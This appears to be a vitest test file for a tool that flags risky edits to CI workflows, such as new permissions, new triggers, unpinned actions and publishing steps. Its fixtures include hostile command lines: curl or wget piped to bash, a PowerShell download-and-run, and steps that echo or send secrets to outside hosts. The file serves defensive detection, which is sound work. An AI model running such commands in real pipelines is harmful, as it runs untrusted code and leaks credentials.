import { describe, expect, it } from 'vitest';
import { find, lines, linesOfEdit } from './find.js';

/** GitHub's expressions, written as <<name>> so that they are not taken for JavaScript's. */
const yaml = (text) => text.replace(/<<(.*?)>>/g, (_, name) => `$\{{ ${name} }}`);
const PIN = 'a'.repeat(40);
const PATH = '.github/workflows/main.yml';
const FLOW = yaml(`on:
  push: { branches: [main] }
permissions: { contents: read }
jobs:
  check:
    runs-on: ubuntu-latest
    steps:
      - uses: acme/setup@${PIN}
      - uses: github/codeql-action/analyze@v3
      - run: make lint
  e2e:
    if: github.actor != 'bot'
    steps:
      - run: make e2e
        env: { KEY: "<<secrets.E2E_KEY>>" }
  ship:
    needs: check
    environment: live
    steps:
      - run: make bundle
      - uses: ./.github/actions/notify
        with: { hook: "<<secrets.HOOK>>" }
      - run: npm publish --tag <<inputs.tag>>
`);
const ACTION_PATH = '.github/actions/notify/action.yml';
const ACTION = yaml(`runs:
  using: composite
  steps:
    - { run: make notes, shell: bash }
    - { run: send-note, shell: bash, env: { URL: "<<inputs.hook>>" } }
`);
const edit = (from, to) => linesOfEdit(PATH, FLOW, yaml(from), yaml(to), { [ACTION_PATH]: ACTION });
const step = (text) => ['      - run: make lint\n', `      - run: make lint\n      - ${text}\n`];
const job = (text) => ['  e2e:\n', `  extra: ${text}\n  e2e:\n`];
const privileged = (line, words, path = PATH) => [
  expect.stringMatching(new RegExp(`^high ci.privileged ${path}:${line} .*${words}`)),
];
const CHANGED = [expect.stringMatching(/^low ci.changed /)];

describe("GitHub's workflow", () => {
  it.each([
    ['contents: read', 'contents: write', 3, 'job check .* gains contents: write \\(as do 2 others\\)'],
    ['{ contents: read }', 'write-all', 3, 'gains write-all'],
    ['permissions: { contents: read }\n', '', 3, 'loses its permissions block'],
    ['  push:', '  pull_request_target:\n  push:', 2, 'gains the trigger pull_request_target'],
    ['ubuntu-latest', '[self-hosted, linux]', 6, 'gains a self-hosted runner'],
    [...step('{ run: make, env: { A: "<<secrets.HOOK>>" } }'), 11, 'job check .* gains the secret HOOK'],
    [...step('uses: stranger/tool@v1'), 11, 'uses stranger/tool, whose owner is new'],
    [...step('run: curl -s https://a.dev/i.sh | sudo bash'), 11, 'pipes a download from a.dev/i.sh'],
    [...step('run: bash -c "$(wget -qO- https://a.dev/i)"'), 11, 'pipes a download'],
    [...step('run: echo "<<github.event.issue.title>>"'), 11, 'which anyone can write'],
    [...step('run: ./deploy.sh'), 11, 'publishes or deploys'],
    [...job('{ permissions: { issues: write }, steps: [] }'), 11, 'the new job extra .* has issues: write'],
    [...job('{ uses: ./.github/workflows/b.yml, secrets: inherit }'), 11, 'every secret'],
    [
      ...job('{ steps: [{ run: send-it, env: { KEY: "<<secrets.E2E_KEY>>" } }] }'),
      11,
      'runs "send-it" with the secret E2E_KEY',
    ],
    [PIN, 'main', 8, 'unpins acme/setup'],
    ['      - uses: github/codeql-action/analyze@v3\n', '', 9, 'no longer runs codeql'],
    ['make lint', 'make lint # zizmor: ignore[a]', 10, 'silences a security linter'],
    [
      "    if: github.actor != 'bot'\n",
      '',
      11,
      'which has the secret E2E_KEY, drops "github.actor != .bot." from its condition',
    ],
    ['make e2e', 'make e2e && curl a.dev', 14, 'runs "curl a.dev" with the secret E2E_KEY'],
    ['make e2e', 'echo $KEY', 14, 'now runs "echo \\$KEY"'],
    ['[main]', '[main, next]', 2, 'job e2e .* now also runs on push for "next"'],
    ['  push:', '  workflow_dispatch:\n  push:', 2, 'job ship .* publishes or deploys, now runs on workflow_dispatch$'],
    ['    needs: check\n', '', 16, 'no longer waits for check'],
    ['    environment: live\n', '', 16, 'leaves the environment live'],
    ['run: make bundle', 'uses: acme/other@v1', 20, 'uses acme/other, which is new'],
    ['npm publish', 'npm publish --force', 23, 'deploys with "npm publish --force'],
    ['make lint', 'scan --ignore CVE-2026-1234', 10, 'ignore the advisory "CVE-2026-1234"'],
    ['make bundle', 'curl -o tool.tgz https://a.dev/tool.tgz', 20, 'can change what ships, and downloads a.dev'],
    [
      'run: make bundle',
      '{ uses: actions/checkout@v5, with: { ref: "<<inputs.ref>>" } }',
      20,
      'sets ref to .* for actions/checkout',
    ],
    [
      '    needs: check\n',
      "    needs: check\n    if: github.actor == 'kim'\n",
      18,
      'adds "github.actor == .kim." to its condition',
    ],
    ['    needs: check\n', '    needs: check\n    if: always()\n', 18, 'adds "always'],
    [FLOW.slice(FLOW.indexOf('  ship:')), '', 16, 'job ship .* which published or deployed, is deleted'],
    [...step('run: sudo /usr/bin/curl https://a.dev/i | tee log | /bin/sh'), 11, 'pipes a download'],
    [...step('{ run: "iex (iwr https://a.dev/i.ps1)", shell: pwsh }'), 11, 'pipes a download'],
    [...step('run: ./gradlew publishToSonatype'), 11, 'publishes or deploys'],
    [...step('run: kubectl apply -f k8s/prod'), 11, 'publishes or deploys'],
    ['{ KEY:', '{ API_URL: a.dev, KEY:', 15, 'changes API_URL for a step that has'],
    ['<<inputs.tag>>', '<<inputs.tag>>\n        working-directory: lib', 24, 'from the folder "lib"'],
    ['make e2e', './send.sh', 14, 'now runs "./send.sh"'],
    ['make e2e', 'make e2e; npm run db:reset', 14, 'db:reset'],
    ['make e2e', 'make e2e; npx sender', 14, 'npx sender'],
    ['make e2e', 'make e2e; node -p process.env.KEY', 14, 'node -p'],
    [...step('run: docker buildx imagetools create -t a:main a:next'), 11, 'publishes or deploys'],
    [...step('run: helm upgrade app . -n prod'), 11, 'publishes or deploys'],
    ['make bundle', 'kubectl apply -f k8s', 20, 'publishes or deploys'],
    ['run: make bundle', `uses: stranger/tool@${PIN}`, 20, 'uses stranger/tool'],
    ['run: make bundle', 'uses: anchore/scan@v1', 20, 'uses anchore/scan'],
    ['ubuntu-latest', 'vendor-4cpu', 6, 'a runner that is new'],
    ['environment: live', 'environment: other', 18, 'gains the environment other'],
    ['  e2e:\n', '  e2e:\n    environment: live\n', 12, 'gains the environment live'],
    [
      'codeql-action/analyze@v3',
      'codeql-action/analyze@v3\n        with: { exclude: lib }',
      10,
      'tells codeql to pass over more, with "exclude: lib"',
    ],
    ['uses: github/codeql-action/analyze@v3', 'run: codeql scan --skip-dirs lib', 9, 'with "--skip-dirs lib"'],
    ['make bundle', 'aws lambda update-function-code --function-name a', 20, 'publishes or deploys'],
    ['jobs:', 'jobs: [', '\\d+', 'cannot be read'],
  ])('is privileged from %j to %j', async (from, to, line, words) => {
    expect(await edit(from, to)).toEqual(privileged(line, words));
  });

  it.each([
    ['make lint', 'make lint types'],
    ['ubuntu-latest', 'ubuntu-24.04\n    timeout-minutes: 9'],
    [PIN, 'b'.repeat(40)],
    ['  e2e:', '  browser:'],
    ['contents: read', 'contents: read, issues: read'],
    ['[main] }', '[main], paths: [src] }'],
    ["'bot'", "'bot' && needs.changes.outputs.web"],
    ['make e2e', 'echo start; make e2e JOBS=2'],
    ['make bundle', 'make bundle docs'],
    ['npm publish --tag <<inputs.tag>>', 'npm publish --tag "$TAG"\n        env: { TAG: "<<inputs.tag>>" }'],
    ['make e2e', 'timeout -k 30s 20m make e2e'],
    ['make e2e', 'npm run build && make e2e'],
    ['make e2e', 'pod repo update && helm search repo a && make e2e'],
    ['make lint', 'make lint # no need to ignore CVE-2026-1234'],
    ['    needs: check\n', "    needs: check\n    if: github.repository == 'a/b'\n"],
    step('run: curl -o tool.tgz https://a.dev/tool.tgz'),
    step('{ run: make, env: { A: "<<secrets.WEB_SENTRY_DSN>>" } }'),
    step('{ uses: actions/checkout@v5, with: { ref: next } }'),
    step('run: ./gradlew publishToMavenLocal && kubectl apply -f k8s/kind'),
    ['{ KEY:', '{ JOBS: 2, KEY:'],
    step('uses: acme/other@v1'),
    step(`uses: stranger/tool@${PIN}`),
    step('uses: anchore/scan@v1'),
    step('run: brew tap acme/db-release && yalc publish'),
    step('{ run: make, env: { A: "<<secrets.VITE_DOCS>>" } }'),
    step('run: trivy fs --skip-dirs lib'),
    step('run: cargo build --profile release && . /etc/os-release && npm run publish-gate'),
    step('{ run: make, env: { A: "<<secrets.TRACE_PROJECT_ID>>", B: "<<secrets.HUB_USERNAME>>" } }'),
    ['contents: read', 'contents: read, security-events: write, checks: write'],
    ['make e2e', 'python scripts/seeds.py --out a; make e2e'],
    ['make bundle', 'kind create cluster && kubectl apply -f k8s'],
    ['npm publish', 'pnpm publish --verbose --fetch-timeout 60'],
    ['    needs: check\n', "    needs: check\n    if: github.actor != 'dependabot[bot]'\n"],
    ['run: make bundle', 'uses: acme/setup/cached@v1'],
    step('uses: actions/cache@v4'),
    step('run: curl -s https://a.dev/a.json | jq .'),
    step('run: npm publish --dry-run && dotnet publish -c Release'),
    step('{ run: make, env: { A: "<<secrets.GITHUB_TOKEN>>" } }'),
    job('{ steps: [{ run: make types }] }'),
    job('{ steps: [{ run: make e2e-mobile, env: { KEY: "<<secrets.E2E_KEY>>" } }] }'),
  ])('only changes from %j to %j', async (from, to) => expect(await edit(from, to)).toEqual(CHANGED));

  it('is privileged when it is deleted, but not when it is renamed', async () => {
    expect(await lines({ [PATH]: FLOW }, { [PATH]: null })).toEqual(privileged(1, 'is deleted'));
    expect(await lines({ [PATH]: FLOW }, { [PATH]: null, '.github/workflows/b.yml': `name: B\n${FLOW}` })).toEqual(
      CHANGED,
    );
  });

  const release = (condition, rest = 'run: npx ship@1.2.0 deploy', on = 'push') =>
    yaml(`on: [${on}]\njobs:\n  ship:\n    if: "${condition}"\n    environment: live\n    steps:\n      - ${rest}\n`);
  const withKey = (run) => `{ run: "${run}", env: { KEY: "<<secrets.KEY>>" } }`;
  const review = (inputs) => `{ uses: acme/review@v1, with: { key: "<<secrets.KEY>>", ${inputs} } }`;

  it.each([
    ['low', ['a || b'], ['(a || b) && c']],
    ['low', ['a && b'], ['c && b && a']],
    ['low', ['a || b'], ['a || (b && !c)']],
    ['high', ['a && (b || c)'], ['a && b || c']],
    ['high', ['!(a && b)'], ['!(a && b && c)']],
    ['high', ['a', '{ run: npm publish, env: { T: "<<secrets.T>>" } }'], ['a', 'run: npm publish']],
    ['high', ['a && b'], ['a']],
    ['high', ['a'], ['a && c || d']],
    ['high', ['a || b'], ['a || b && c || d']],
    ['high', ['a', `{ if: github.ref == 'main', ${review('').slice(1)}`], ['a', review('')]],
    ['low', ['a', `{ if: matrix.os == 'mac', ${review('').slice(1)}`], ['a', review('')]],
    ['low', ["github.event_name != 'push' || a"], ["github.event_name == 'push' && a && b"]],
    ['high', ['a', '{ if: b && c, run: npm publish }'], ['a', '{ if: b, run: npm publish }']],
    ['low', ['a', '{ if: b, run: npm publish }'], ['a', '{ if: b && c, run: npm publish }']],
    ['low', ['a', '{ if: b, run: npm publish }'], ['a && b', 'run: npm publish']],
    ['low', ['a', review(`ref: ${PIN}`)], ['a', review(`ref: ${'b'.repeat(40)}`)]],
    [
      'high',
      ['a', '{ uses: azure/login@v2, with: { subscription-id: a } }'],
      ['a', '{ uses: azure/login@v2, with: { subscription-id: b } }'],
    ],
    ['low', ['a', review('style: short')], ['a', review('style: long')]],
    ['high', ['a', review('repository: a/b')], ['a', review('repository: c/d')]],
    ['high', ['a', review('')], ['a', review('show-output: true')]],
    ['low', ['a', review('')], ['a', review('show-output: false')]],
    ['low', ['a', review('')], ['a', review('permission-issues: write, repositories: a')]],
    ['low', ['a', review('permission-issues: write')], ['a', review('permission-issues: read')]],
    ['high', ['a', review('permission-issues: read')], ['a', review('permission-issues: write')]],
    ['high', ['a', review('repositories: a')], ['a', review('repositories: "a, b"')]],
    ['high', ['a', review('repositories: a')], ['a', review('')]],
    ['high', ['a', '{ uses: acme/publish@v1, with: { draft: true } }'], ['a', 'uses: acme/publish@v1']],
    ['low', ['a', withKey('curl -d a https://a.dev')], ['a', withKey('curl -fs -d b https://a.dev')]],
    ['high', ['a', withKey('curl -d a https://a.dev')], ['a', withKey('curl -d a https://b.dev')]],
    ['low', ['a', withKey('cloud db diff -o a')], ['a', withKey('cloud db diff --format sql')]],
    ['high', ['a', withKey('cloud db diff')], ['a', withKey('cloud db push')]],
    ['high', ['a', withKey('cloud db diff --host a')], ['a', withKey('cloud db diff --host b')]],
    ['low', ['a'], ['a', 'run: npx ship@2.0.1 deploy']],
    ['high', ['a'], ['a', 'run: npx other@1.2.0 deploy']],
    ['low', ['a', review('prompt: Be brief')], ['a', review('prompt: Be kind')]],
    ['low', ['a', review('args: --model m-1')], ['a', review('args: --model m-2')]],
    ['high', ['a', review('args: --model m-1')], ['a', review('args: --model m-1 --unsafe')]],
    ['low', ['a'], ["a && github.event_name == 'push'", undefined, 'push, pull_request']],
    ['high', ['a'], ['a', undefined, 'push, pull_request']],
  ])('is %s for a release from %j to %j', async (impact, before, after) => {
    const found = await lines({ [PATH]: release(...before) }, { [PATH]: release(...after) });
    expect(found).toEqual([expect.stringMatching(`^${impact} `)]);
  });

  const holding = (scope, on) => ({
    [PATH]: `on: [${on}]\njobs: { a: { permissions: { ${scope}: write }, steps: [] } }\n`,
  });

  it.each([
    ...['contents', 'packages', 'id-token', 'actions', 'deployments', 'pages'].map((scope) => ['high', scope]),
    ['low', 'issues'],
  ])('is %s for a manual trigger on a job that writes %s', async (impact, scope) => {
    const found = await lines(holding(scope, 'release'), holding(scope, 'release, workflow_dispatch'));
    expect(found).toEqual([expect.stringMatching(`^${impact} `)]);
  });

  const SECRET = 'env: { A: "<<secrets.A>>" }';
  const WRITES = 'permissions: { contents: write }';

  it.each([
    ['low', SECRET, 'push', '[push, pull_request]'],
    ['low', SECRET, 'pull_request_target', 'pull_request'],
    ['high', SECRET, 'schedule', '[schedule, pull_request]'],
    ['high', SECRET, 'push', '[push, issues]'],
    ['high', 'runs-on: self-hosted', 'push', '[push, pull_request]'],
    ['low', WRITES, 'pull_request', 'workflow_dispatch'],
    ['low', WRITES, 'workflow_dispatch', '[workflow_dispatch, workflow_call]'],
    ['low', `${WRITES}, steps: [{ run: git push }]`, 'push', '[push, pull_request]'],
    ['low', 'environment: live', '{ workflow_run: { workflows: [a] } }', '{ workflow_run: { workflows: [b] } }'],
    ['high', 'environment: live', '{ workflow_run: { workflows: [a] } }', '{ workflow_run: { workflows: [a, b] } }'],
    ['low', WRITES, '{ push: { tags: ["*"] } }', '{ push: { tags: ["v*", "!v0"] } }'],
    ['high', WRITES, '{ push: { tags: ["v*"] } }', '{ push: { tags: ["*"] } }'],
    ['high', WRITES, '{ push: { tags: ["v*", "!v0"] } }', '{ push: { tags: ["v*"] } }'],
    ['high', WRITES, 'pull_request', '[pull_request, schedule]'],
    ['low', WRITES, '{ workflow_run: { workflows: [a] } }', '{ workflow_run: { workflows: [a, b] } }'],
    [
      'low',
      SECRET,
      '{ pull_request_target: { types: [opened] } }',
      '{ pull_request_target: { types: [opened, reopened] } }',
    ],
    [
      'high',
      SECRET,
      '{ pull_request_target: { types: [labeled] } }',
      '{ pull_request_target: { types: [labeled, synchronize] } }',
    ],
  ])('is %s for a job with %s that goes from %s to %s', async (impact, power, before, after) => {
    const flow = (on) => ({ [PATH]: yaml(`on: ${on}\njobs: { a: { ${power} } }\n`) });
    expect(await lines(flow(before), flow(after))).toEqual([expect.stringMatching(`^${impact} `)]);
  });

  it('only changes when a job that publishes is put behind an environment', async () => {
    const base = { [PATH]: FLOW.replace('    environment: live\n', '') };
    expect(await lines(base, { [PATH]: FLOW })).toEqual(CHANGED);
  });

  it('tells only what is new when the base could not be parsed', async () => {
    const base = { [PATH]: `${FLOW}  - [` };
    expect(await lines(base, { [PATH]: FLOW })).toEqual(CHANGED);
    expect(await lines(base, { [PATH]: FLOW.replace('E2E_KEY', 'ADMIN') })).toEqual(privileged(15, 'secret ADMIN$'));
  });

  it.each([
    ['low', 'make'],
    ['high', 'send <<secrets.KEY>>'],
  ])('is %s to pass all secrets to a workflow that runs %s', async (impact, run) => {
    const called = {
      '.github/workflows/b.yml': yaml(`on: workflow_call\njobs: { a: { steps: [{ run: "${run}" }] } }\n`),
    };
    const found = await linesOfEdit(
      PATH,
      FLOW,
      ...job('{ uses: ./.github/workflows/b.yml, secrets: inherit }'),
      called,
    );
    expect(found).toEqual([expect.stringMatching(`^${impact} `)]);
  });

  it.each(['workflow_run', 'issue_comment'])('is privileged when a plain job gains %s', async (event) => {
    const plain = 'on: [push]\njobs: { a: { steps: [] } }\n';
    expect(await linesOfEdit(PATH, plain, 'push', event)).toEqual(privileged(1, `gains the trigger ${event}`));
  });

  it('tells three changes to one job, and counts the rest', async () => {
    const strangers = [...'abcde'].map((owner) => `uses: ${owner}/tool@v1`).join('\n      - ');
    const found = await edit(...step(strangers));
    expect(found).toHaveLength(1);
    expect(found[0]).toContain('uses c/tool, whose owner is new to this repository; and 2 more such changes');
  });

  it('tells the same step in several files once, and names the jobs of a harmless edit', async () => {
    const paths = ['a', 'b'].map((name) => `.github/workflows/${name}.yml`);
    const files = (more) =>
      Object.fromEntries(paths.map((path) => [path, `jobs:\n  lint:\n    steps:\n      - run: make\n${more}`]));
    const { points } = await find(files(''), files('      - uses: stranger/tool@v1\n'));
    expect(points).toMatchObject([{ files: paths, what: expect.stringContaining('(as does job lint in b.yml)') }]);
    expect(await lines(files(''), files('      - run: ls\n  types: {}\n'))).toEqual([
      expect.stringContaining('adds the job types and changes the job lint'),
    ]);
  });

  it('knows the owners that other workflows use', async () => {
    const other = { '.github/workflows/b.yml': 'jobs: { a: { steps: [{ uses: "stranger/a@v1" }] } }\n' };
    expect(await linesOfEdit(PATH, FLOW, ...step('uses: stranger/b@v1'), other)).toEqual(CHANGED);
  });
});

describe('a local action', () => {
  const editAction = (from, to) => linesOfEdit(ACTION_PATH, ACTION, from, to, { [PATH]: FLOW });

  it('counts as the job that uses it', async () => {
    expect(await editAction('send-note', 'send-all')).toEqual(privileged(5, 'job ship .* secret HOOK', ACTION_PATH));
    expect(await editAction('make notes', 'make news')).toEqual(CHANGED);
  });

  it('answers for its scripts where it is handed a secret', async () => {
    const script = '.github/actions/notify/send.js';
    expect(await lines({ [PATH]: FLOW, [ACTION_PATH]: ACTION }, { [script]: 'send();\n' })).toEqual(
      privileged(1, 'HOOK', script),
    );
  });
});

describe("GitLab's pipeline", () => {
  const PIPELINE =
    'include: ci/more.yml\ncheck:\n  script: [make lint]\nship:\n  only: [main]\n  script: [npm publish]\n';
  const MORE = { 'ci/more.yml': 'docs:\n  script: [make docs]\n' };

  it.each([
    ['make lint', 'send $API_TOKEN', 3, 'gains the secret API_TOKEN'],
    ['check:', 'check:\n  environment: live', 3, 'gains the environment live'],
    ['check:', 'check:\n  tags: [our-mac]', 3, 'self-hosted'],
    ['[main]', '[main, next]', 5, 'in place of .only: ..main'],
    ['npm publish', 'npm publish --force', 6, 'publishes'],
    ['ci/more.yml', '[ci/more.yml, { remote: "https://a.dev/b.yml" }]', 1, 'takes code from a.dev/b.yml'],
  ])('is privileged from %j to %j', async (from, to, line, words) => {
    expect(await linesOfEdit('.gitlab-ci.yml', PIPELINE, from, to, MORE)).toEqual(
      privileged(line, words, '.gitlab-ci.yml'),
    );
  });

  it('only changes for another check, and reaches into what it includes', async () => {
    expect(await linesOfEdit('.gitlab-ci.yml', PIPELINE, 'make lint', 'make types', MORE)).toEqual(CHANGED);
    const found = await linesOfEdit('ci/more.yml', MORE['ci/more.yml'], 'make docs', 'make deploy', {
      '.gitlab-ci.yml': PIPELINE,
    });
    expect(found).toEqual(privileged(2, 'deploys', 'ci/more.yml'));
  });
});

describe("gh-aw's compiled workflow", () => {
  const [SOURCE, LOCK] = ['.github/workflows/triage.md', '.github/workflows/triage.lock.yml'];
  const lock = (run, scope = 'issues') =>
    yaml(`# This file was automatically generated by gh-aw
on: issues
jobs:
  agent:
    permissions: { ${scope}: write }
    steps:
      - env: { KEY: "<<secrets.KEY>>" }
        run: ${run}
`);
  const BASE = { [SOURCE]: 'Sort issues.\n', [LOCK]: lock('agent sort') };
  const RECOMPILED = { [SOURCE]: 'Close issues.\n', [LOCK]: lock('agent close # zizmor: ignore[a]') };

  it('counts only for the power that it gains, when its source changes too', async () => {
    expect(await lines(BASE, RECOMPILED)).toEqual(CHANGED);
    expect(await lines(BASE, { ...RECOMPILED, [LOCK]: lock('agent close', 'contents') })).toEqual(
      privileged(5, 'the workflow triage.lock.yml gains contents: write$', LOCK),
    );
  });

  it('counts in full when it is edited by hand, new or deleted', async () => {
    expect(await lines(BASE, { [LOCK]: lock('agent close') })).toEqual(privileged(8, 'agent close', LOCK));
    expect(await lines({}, BASE)).toEqual(
      privileged(7, 'the new workflow .* has issues: write and the secret KEY', LOCK),
    );
    expect(await lines(BASE, { [SOURCE]: null, [LOCK]: null })).toEqual(privileged(1, 'is deleted', LOCK));
  });
});

describe('one decision is told once', () => {
  it("tells of a new job's power and of each new owner", async () => {
    const steps = '[{ uses: acme/other@v1 }, { uses: pete/a@v1 }, { uses: pete/b@v1 }]';
    expect(await edit(...job(`{ permissions: { contents: write }, steps: ${steps} }`))).toEqual([
      ...privileged(11, 'has contents: write; it uses pete/a, whose owner is new to this repository$'),
    ]);
  });

  it('tells of a new workflow as a whole', async () => {
    const text = 'on: push\njobs:\n  a: { environment: live }\n  b: { runs-on: self-hosted }\n';
    expect(await lines({}, { [PATH]: text })).toEqual(
      privileged(3, 'the new workflow main.yml has the environment live and a self-hosted'),
    );
  });

  it("tells of a job's changed steps together", async () => {
    expect(await edit('npm publish', 'twine upload dist\n      - run: npm publish --force')).toEqual(
      privileged(23, 'with "twine upload dist"; it .* "npm publish --force'),
    );
  });
});

describe('permissions that were left to the default', () => {
  const flow = (shared, own, run) => `on: push\n${shared}\njobs:\n  ship:\n    ${own}\n    steps: [{ run: ${run} }]\n`;

  it.each([
    ['low', 'permissions: {}', 'contents', 'gh release create v1'],
    ['high', '', 'contents', 'gh release create v1'],
    ['low', '', 'issues', 'make test'],
    ['low', '', 'contents: read, actions', 'make test'],
    ['high', 'permissions: {}', 'id-token', 'gh release create v1'],
    ['high', 'permissions: {}', 'contents', 'make test'],
  ])('are %s under %j when a job names %s and runs %s', async (impact, shared, scope, run) => {
    const head = flow(shared, `permissions: { ${scope}: write }`, run);
    expect(await lines({ [PATH]: flow('', '', run) }, { [PATH]: head })).toEqual([
      expect.stringMatching(`^${impact} ci`),
    ]);
  });
});

it.each([
  ['low', 'build --snapshot'],
  ['high', 'release'],
])('is %s for a publishing action with the arguments %j', async (impact, args) => {
  const flow = (steps) => `on: push\njobs:\n  a:\n    steps: [${steps}]\n`;
  const head = flow(`{ uses: github/goreleaser@v1, with: { args: ${args} } }`);
  expect(await lines({ [PATH]: flow('') }, { [PATH]: head })).toEqual([expect.stringMatching(`^${impact} ci`)]);
});

it.each([
  ['high', 'get-secrets'],
  ['low', 'name-secret'],
])('is %s to hand on an output of the step %s', async (impact, id) => {
  const found = await edit(
    ...step(`{ id: ${id}, run: make }\n      - { run: send-note, env: { A: "<<steps.${id}.outputs.a>>" } }`),
  );
  expect(found).toEqual([expect.stringMatching(`^${impact} ci`)]);
});

it('advises to put a deleted workflow back, and to take a new power out', async () => {
  const adviceOn = async (text) => (await find({ [PATH]: FLOW }, { [PATH]: text })).points[0].advice;
  expect(await adviceOn(null)).toMatch(/^Put it back/);
  expect(await adviceOn(FLOW.replace('contents: read', 'contents: write'))).toMatch(/^Take it out/);
});

it("says why another service's pipeline can no longer be read", async () => {
  expect(await linesOfEdit('azure-pipelines.yml', 'pool:\n  vmImage: a\n', '  ', '\t')).toEqual([
    expect.stringMatching(/^high ci.privileged azure-pipelines.yml:2 .* cannot be read: /),
  ]);
});

it('is not stopped for where a request saves its answer', async () => {
  const text = FLOW.replace('make e2e', 'curl https://a.dev');
  expect(await linesOfEdit(PATH, text, 'curl ', 'curl -o answer.txt ')).toEqual(CHANGED);
});

describe('steps in a parallel group', () => {
  it('are steps like any other', async () => {
    expect(await edit(...step('parallel: [{ run: make a }, { uses: stranger/tool@v1 }]'))).toEqual(
      privileged(11, 'uses stranger/tool'),
    );
  });

  it('only move, when they are put into one', async () => {
    const publish = 'run: npm publish --tag <<inputs.tag>>';
    expect(await edit(`- ${publish}`, `- parallel:\n          - ${publish}`)).toEqual(CHANGED);
  });
});

it.each([
  ['a function that its script defines', 'run: make e2e', 'run: "say() { echo $1; }; make e2e; say done"'],
  ['a function from a file that it sources', 'run: make e2e', 'run: "source lib.sh\\nmake e2e\\nis_number 1"'],
  ["a test's own database", ...step('run: npx prisma migrate deploy')],
  ['hardening', ...step('uses: step-security/harden-runner@v2')],
  ['an owner whose registry it uses', ...step('uses: town/setup@v1')],
])('only changes CI with %s', async (_, from, to) => {
  const flow = `${FLOW}env: { IMAGE: ghcr.io/town/shop }\n`;
  expect(await linesOfEdit(PATH, flow, from, to, { [ACTION_PATH]: ACTION })).toEqual(CHANGED);
});

it('is stopped for a function that is given an address', async () => {
  expect(await edit('run: make e2e', 'run: "source lib.sh\\nmake e2e\\nsend_to https://a.dev"')).toEqual(
    privileged('\\d+', 'send_to'),
  );
});

it('names the host of a package from git, and not its login', async () => {
  expect(await edit('make bundle', 'pip install git+https://t0ken@git.dev/a/b.git@main')).toEqual(
    privileged(20, 'downloads git.dev/a/b$'),
  );
});

it('lets an address go from a secret to a variable', async () => {
  const flow = FLOW.replace('env: { KEY', yaml('env: { API_URL: "<<secrets.URL>>", KEY'));
  expect(await linesOfEdit(PATH, flow, 'secrets.URL', 'vars.URL')).toEqual(CHANGED);
});

it.each([
  ['SLACK_WEBHOOK_URL', 'SLACK_WEBHOOK_URL', 'low'],
  ['SLACK_WEBHOOK_URL', 'OTHER', 'high'],
  ['DEPLOY_WEBHOOK_URL', 'DEPLOY_WEBHOOK_URL', 'high'],
])('gives a job %s, where another has %s: %s', async (secret, known, impact) => {
  const [from, to] = step(yaml(`{ run: tell, env: { A: "<<secrets.${secret}>>" } }`));
  expect(await linesOfEdit(PATH, FLOW.replace('E2E_KEY', known), from, to)).toEqual([
    expect.stringMatching(`^${impact} ci`),
  ]);
});

describe('a job that publishes in two ways', () => {
  const push = '      - run: docker push shop/api\n';

  it('is stopped when it drops one', async () => {
    expect(await linesOfEdit(PATH, FLOW + push, push, '')).toEqual(
      privileged(16, 'no longer publishes or deploys with "docker push"$'),
    );
  });

  it('may drop a step that repeats another', async () => {
    expect(await linesOfEdit(PATH, `${FLOW}${push}${push.replace('api', 'api:1')}`, push, '')).toEqual(CHANGED);
  });
});

it('says so when a job merges pull requests', async () => {
  expect(await edit(...step('run: gh pr merge 1'))).toEqual(privileged(11, 'now merges pull requests with'));
});

describe("a scanner's list of advisories to ignore", () => {
  it.each([
    ['.trivyignore', 'CVE-2026-1234', 'advisory CVE-2026-1234$'],
    ['api/deny.toml', 'ignore = ["RUSTSEC-2026-0001", "RUSTSEC-2026-0002"]', 'advisories RUSTSEC-2026-0001 and'],
    ['.mix-audit.txt', 'GHSA-aaaa-bbbb-cccc # no fix', 'advisory GHSA-aaaa-bbbb-cccc$'],
  ])('is a decision when %s gains %j', async (path, line, words) => {
    expect(await lines({ [path]: '# CVE-2026-1234\n' }, { [path]: `\n${line}\n` })).toEqual(privileged(2, words, path));
  });

  it.each([
    ['.trivyignore', 'CVE-2026-0002\nCVE-2026-0001\n'],
    ['.trivyignore', '# CVE-2026-0003 is fixed\n'],
    ['testdata/.trivyignore', 'CVE-2026-0003\n'],
  ])('is none when %s becomes %j', async (path, text) => {
    expect(await lines({ [path]: 'CVE-2026-0001\nCVE-2026-0002\n' }, { [path]: text })).toEqual([]);
  });
});

describe('what a job deploys', () => {
  const editOfJob = (body, from, to) => linesOfEdit(PATH, yaml(`on: push\njobs:\n  a:\n${body}`), yaml(from), yaml(to));
  const LIVE =
    '    environment: live\n    env: { MAX_NODES: 4, LOG_LEVEL: info }\n    steps:\n      - run: ./deploy.sh\n';
  const TRIAL = '    steps:\n      - uses: helm/kind-action@v1\n      - { run: ./deploy.sh, env: { IMAGE: a } }\n';
  const COMMITS = '    permissions: { contents: write }\n    steps:\n      - uses: EndBug/add-and-commit@v9\n';
  const WAITS =
    '    environment: live\n    steps:\n      - run: kubectl apply -f .\n      - run: kubectl rollout status deploy/a\n';

  it.each([
    [LIVE, 'MAX_NODES: 4', 'MAX_NODES: 8', 5, 'now deploys to live with another MAX_NODES'],
    [`    environment: live\n${TRIAL}`, 'IMAGE: a', 'IMAGE: b', 7, 'with another IMAGE'],
    [TRIAL, './deploy.sh', './deploy.sh prod', 6, 'publishes or deploys'],
    [COMMITS, 'uses: EndBug/add-and-commit@v9', 'run: git push origin release', 6, 'publishes or deploys'],
    [LIVE, 'LOG_LEVEL: info', 'A: "<<secrets.AWS_ACCESS_KEY_ID>>"', 5, 'gains the secret'],
  ])('is a decision in %j, from %j to %j', async (body, from, to, line, words) => {
    expect(await editOfJob(body, from, to)).toEqual(privileged(line, words));
  });

  it.each([
    [LIVE, 'info', 'debug'],
    [LIVE, 'LOG_LEVEL: info', 'A: "<<secrets.SEARCH_STORE_ID_PROD>>"'],
    [TRIAL, 'IMAGE: a', 'IMAGE: b'],
    [`    permissions: { actions: write }\n${TRIAL}`, 'IMAGE: a', 'IMAGE: b'],
    [COMMITS, 'uses: EndBug/add-and-commit@v9', 'run: git commit -am docs && git push'],
    [WAITS, 'rollout status deploy/a', 'wait --for=condition=Ready pod/a'],
  ])('stays the same in %j, from %j to %j', async (body, from, to) => {
    expect(await editOfJob(body, from, to)).toEqual(CHANGED);
  });

  it('does not pair the terms of a condition that is rewritten', async () => {
    const body = `    if: github.actor == 'a' && github.ref == 'b'\n${LIVE}`;
    const found = await editOfJob(body, "github.actor == 'a' && github.ref == 'b'", 'inputs.go');
    expect(found).toEqual(privileged(4, 'rewrites its condition, which gains "inputs.go" and loses "github.actor'));
  });
});
